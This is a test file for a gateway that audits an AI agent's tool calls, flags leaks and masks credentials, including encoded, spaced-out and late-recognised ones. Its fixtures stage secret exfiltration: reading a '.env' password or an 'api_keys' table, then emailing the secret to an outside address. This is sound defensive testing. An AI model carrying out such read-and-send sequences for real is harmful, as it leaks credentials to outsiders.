import { afterEach, expect, it, vi } from 'vitest';
import { deploymentSchema } from '../../profile/deployment';
import { findRunSummaries } from '../../store/find-runs';
import { buildCallEvents, loadGatewayRuns, openTestConnection, recordConnection } from '../../testing/gateway-records';
import { dumpDatabaseAsText, setUpWorkspacePerTest } from '../../testing/workspace';
import { recoverFromDeadProcesses } from '../processes/recovery';

const current = setUpWorkspacePerTest();
afterEach(() => vi.useRealTimers());

const PASSWORD = 'tulip-Harbour-7731';
const READ_SECRET = ['files.read_file', { path: '.env' }, `DB_PASSWORD=${PASSWORD}`];
const SEND_SECRET = ['mail.send_email', { to: 'kim@outside.example', body: `Try ${PASSWORD} today` }];
const READ_NOTE = ['files.read_file', { path: 'note.txt' }, 'Lunch at noon.'];

const waitForEvents = (count) =>
  vi.waitFor(async () => expect(await current.workspace.database.event.count()).toBe(count), 10_000);

function breakDatabase(workspace) {
  const state = { isBroken: true };
  const database = new Proxy(workspace.database, {
    get: (target, key) =>
      key === '$transaction' && state.isBroken ? () => Promise.reject(new Error('The disk is full.')) : target[key],
  });
  return { state, broken: { ...workspace, database } };
}

function skipTime(ms) {
  const now = Date.now();
  vi.useFakeTimers({ toFake: ['Date'], shouldAdvanceTime: true });
  vi.setSystemTime(now + ms);
}

it('stores a connection with its counts, and puts a leak into Review under a target of its own', async () => {
  const run = await recordConnection(current.workspace, [READ_SECRET, SEND_SECRET]);
  expect(run.verdict.evidence).toMatchObject([{ harm: 'H1', step: 2, citations: [{ step: 1 }] }]);
  expect(run.record).toMatchObject({ calls: 2, refused: 0, wouldRefuse: 0, outcome: 'harmed' });
  expect(run.campaign).toBeUndefined();
  const filter = { queue: 'open', target: 'Gateway connections' };
  const { runs } = await findRunSummaries(current.workspace.database, filter, { skip: 0, take: 5 });
  expect(runs.map(({ id }) => id)).toEqual([run.id]);
});

it('leaves nothing of a connection with no call', async () => {
  const { storage, recorder } = await openTestConnection(current.workspace);
  recorder.add({ type: 'offered', tools: ['files.read_file'], of: 1 });
  await storage.close();
  const { run, catalogue } = current.workspace.database;
  expect([await run.count(), await catalogue.count()]).toEqual([0, 1]);
});

it('masks a credential wherever it comes later, in any batch', async () => {
  const { storage, call } = await openTestConnection(current.workspace);
  call(...READ_SECRET);
  await waitForEvents(2);
  const encoded = Buffer.from(`it is ${PASSWORD}`).toString('base64');
  const rulings = [{ rule: 'No secrets', result: 'blocked', reason: `It holds ${PASSWORD}.` }];
  call('mail.send_email', { to: 'kim@outside.example', body: encoded, [PASSWORD]: 1 }, `No: ${PASSWORD}`, {
    decision: { rulings },
    result: { ok: false, otherText: `Also ${PASSWORD}` },
  });
  await storage.close();
  const stored = await dumpDatabaseAsText(current);
  expect(stored).toContain('It holds sk-masked-secret-0001.');
  expect([stored.includes(PASSWORD), stored.includes(encoded)]).toEqual([false, false]);
});

it('goes back to mask a credential that was recognised only later', async () => {
  const { storage, call } = await openTestConnection(current.workspace);
  call('files.read_file', { path: 'a.txt' }, PASSWORD);
  await waitForEvents(2);
  call(...READ_SECRET);
  await storage.close();
  expect((await loadGatewayRuns(current.workspace))[0].events[1].value).toBe('sk-masked-secret-0001');
});

it('finds a leak that the masked record no longer shows', async () => {
  const long = `${'Nothing much here. '.repeat(5000)} DB_PASSWORD=${PASSWORD}`;
  const spaced = [...PASSWORD].join(' ');
  const run = await recordConnection(current.workspace, [
    ['files.read_file', { path: 'log' }, long],
    ['mail.send_email', { to: 'kim@outside.example', body: spaced }],
  ]);
  expect(run.events[1].value).toMatch(/^Nothing.{60000,64000}\[… cut by HarmFlow\]$/);
  expect(run.verdict.outcome).toBe('harmed');
});

it.each([
  ['too long', 'word '.repeat(120_000)],
  ['too deep', JSON.parse(`${'['.repeat(5000)}${']'.repeat(5000)}`)],
])('does not call a result safe that is %s to audit', async (_, value) => {
  const { verdict } = await recordConnection(current.workspace, [['files.read_file', { path: 'log' }, value]]);
  expect(verdict).toMatchObject({
    outcome: 'unassessed',
    unassessed: [{ reason: expect.stringContaining('too long') }],
  });
});

it('audits what a gateway had stored when it died', async () => {
  const other = await current.open();
  const { call } = await openTestConnection(other);
  call(...READ_SECRET);
  call(...SEND_SECRET);
  await waitForEvents(4);
  await recoverFromDeadProcesses(current.workspace);
  expect((await loadGatewayRuns(current.workspace))[0].verdict).toBeUndefined();
  await other.close();
  await recoverFromDeadProcesses(current.workspace);
  const [{ verdict }] = await loadGatewayRuns(current.workspace);
  expect(verdict).toMatchObject({
    outcome: 'harmed',
    unassessed: [{ reason: expect.stringContaining('may be missing') }],
  });
});

it('stores a connection anew if it was wrongly taken for dead', async () => {
  const { storage, call } = await openTestConnection({ ...current.workspace, self: { id: 'asleep' } });
  call(...READ_SECRET);
  await waitForEvents(2);
  await recoverFromDeadProcesses(current.workspace);
  call(...SEND_SECRET);
  await storage.close();
  expect((await loadGatewayRuns(current.workspace)).map(({ verdict }) => verdict.outcome)).toEqual([
    'unassessed',
    'harmed',
  ]);
});

it('audits a long connection in parts, each with what the earlier ones read', async () => {
  const { storage, call } = await openTestConnection(current.workspace);
  call(...READ_SECRET);
  await waitForEvents(2);
  skipTime(6 * 60_000);
  call(...SEND_SECRET);
  await vi.waitFor(async () => expect((await loadGatewayRuns(current.workspace))[0].verdict).toBeDefined(), 10_000);
  await storage.close();
  const [first, second] = await loadGatewayRuns(current.workspace);
  expect([first.verdict.outcome, second.target.gateway.part]).toEqual(['unaffected', 2]);
  expect(second.verdict.evidence).toMatchObject([
    { step: 1, citations: [{ step: 1, note: expect.stringContaining('earlier part') }] },
  ]);
});

it('still masks and flags a credential that was read too long ago for the audit to see', async () => {
  const bulk = Array(9).fill(['files.read_file', { path: 'log' }, '- '.repeat(200_000)]);
  const { storage, call } = await openTestConnection(current.workspace);
  for (const each of [READ_SECRET, ...bulk, SEND_SECRET]) call(...each);
  await storage.close();
  const { verdict } = (await loadGatewayRuns(current.workspace)).find(({ target }) => target.gateway.part === 4);
  expect(verdict.unassessed).toMatchObject([{ reason: expect.stringContaining('a credential') }]);
  expect(await dumpDatabaseAsText(current)).not.toContain(PASSWORD);
});

it('keeps a slow result with its call when a new part has begun', async () => {
  const { storage, recorder, call } = await openTestConnection(current.workspace);
  const [asked, answered] = buildCallEvents(...READ_NOTE);
  recorder.add(asked);
  for (let count = 0; count < 2000; count++) call(...READ_NOTE);
  await waitForEvents(4001);
  recorder.add(answered);
  await storage.close();
  const runs = await loadGatewayRuns(current.workspace);
  expect(runs.map(({ record, events }) => [record.calls, events.length]).sort()).toEqual([
    [1, 2],
    [2000, 4000],
  ]);
});

it('says once that it cannot store, and catches up when it can', async () => {
  const { state, broken } = breakDatabase(current.workspace);
  state.isBroken = false;
  const { recorder, call, problems } = await openTestConnection(broken);
  state.isBroken = true;
  call(...READ_NOTE);
  await vi.waitFor(() => expect(problems).not.toEqual([]), 10_000);
  await recorder.close();
  expect(problems).toEqual([expect.stringContaining('The disk is full.')]);
  state.isBroken = false;
  await vi.waitFor(
    async () => expect((await loadGatewayRuns(current.workspace))[0].record.outcome).toBe('unaffected'),
    10_000,
  );
});

it('drops what it cannot hold, and never calls that record safe', async () => {
  const { state, broken } = breakDatabase(current.workspace);
  const { storage, recorder, call, problems } = await openTestConnection(broken, { maxBacklogLength: 2000 });
  for (let count = 0; count < 50; count++) call(...READ_NOTE);
  await recorder.close();
  state.isBroken = false;
  await storage.close();
  const [{ record, verdict }] = await loadGatewayRuns(current.workspace);
  expect(record.calls).toBeLessThan(20);
  expect(verdict).toMatchObject({
    outcome: 'unassessed',
    unassessed: [{ reason: expect.stringContaining('missing') }],
  });
  expect(problems.filter((each) => each.includes('left out'))).toHaveLength(1);
});

it("takes the policy's internal domains for staff", async () => {
  const deployment = deploymentSchema.parse({ dataClasses: [{ name: 'badge number', fields: ['badge'] }] });
  const calls = [
    ['files.read_file', { path: 'kim.json' }, { badge: 'BX-448213' }],
    ['mail.send_email', { to: 'kim@acme.example', body: 'Your badge is BX-448213.' }],
  ];
  const record = (name, internalDomains) =>
    recordConnection(current.workspace, calls, { name, deployment, policy: { name: 'P', internalDomains } });
  expect((await record('a.json', ['other.example'])).verdict.outcome).toBe('harmed');
  expect((await record('b.json', ['acme.example'])).verdict.outcome).toBe('unaffected');
});

const KEY = 'q7Hs92LmXv04PzRt81KdWy63';

it.each([
  ['as text', `[{'name': 'billing', 'key': '${KEY}'}]`],
  ['as JSON', [{ name: 'billing', key: KEY }]],
  ['past the part that is audited', `${'a row, '.repeat(80_000)}${KEY}`],
])('masks a key that only the query shows to be one, %s', async (_, rows) => {
  const run = await recordConnection(current.workspace, [
    ['db.execute_sql', { sql: 'SELECT * FROM api_keys' }, rows],
    ['mail.send_email', { to: 'kim@outside.example', body: `Use ${KEY}` }],
  ]);
  expect(await dumpDatabaseAsText(current)).not.toContain(KEY);
  expect(JSON.stringify(run.events)).toContain('Use sk-masked-secret-0001');
});

it('leaves a value like a key alone where no store of credentials was read', async () => {
  await recordConnection(current.workspace, [['db.execute_sql', { sql: 'SELECT * FROM orders' }, [{ key: KEY }]]]);
  expect(await dumpDatabaseAsText(current)).toContain(KEY);
});
